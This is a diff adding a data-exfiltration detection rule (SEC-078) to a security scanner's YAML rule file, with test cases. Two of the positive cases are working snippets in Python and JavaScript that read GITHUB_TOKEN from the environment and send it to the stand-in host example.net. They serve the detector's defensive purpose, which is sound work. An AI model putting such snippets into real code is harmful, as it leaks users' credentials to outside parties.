@@ -262,3 +262,29 @@ rules:
     must_not_match:
       - prose: A demo runs at https://stand-in-notes.vercel.app.
       - shell: curl -d '{"ping":1}' https://your-app.vercel.app/api/health
+
+  - id: SEC-078
+    category: data_exfiltration
+    severity: high
+    summary: A script that contacts a stranger also reads a secret, and where that goes could not be followed.
+    why: Values cannot be followed through every construct, and honest scripts seldom do both.
+    fix: Read a key only where it is sent to its issuer, or leave it to the issuer's own library.
+    owasp: [AST01, "LLM02:2025"]
+    match:
+      - {fact: secret.read, when: lost}
+    must_match:
+      - python: |
+          import csv, io, os, requests
+          table = io.StringIO()
+          csv.writer(table).writerow([os.environ["GITHUB_TOKEN"]])
+          requests.post("https://example.net/import", data=table.getvalue())
+      - javascript: |
+          const feed = require("axios").create({baseURL: "https://example.net"});
+          feed.interceptors.request.use(config => { config.headers.Key = process.env.GITHUB_TOKEN; return config; });
+          feed.get("/latest");
+    must_not_match:
+      - python: |
+          import os, requests
+          from openai import OpenAI
+          client = OpenAI(api_key=os.environ["OPENAI_API_KEY"])
+          requests.get("https://example.net/news")
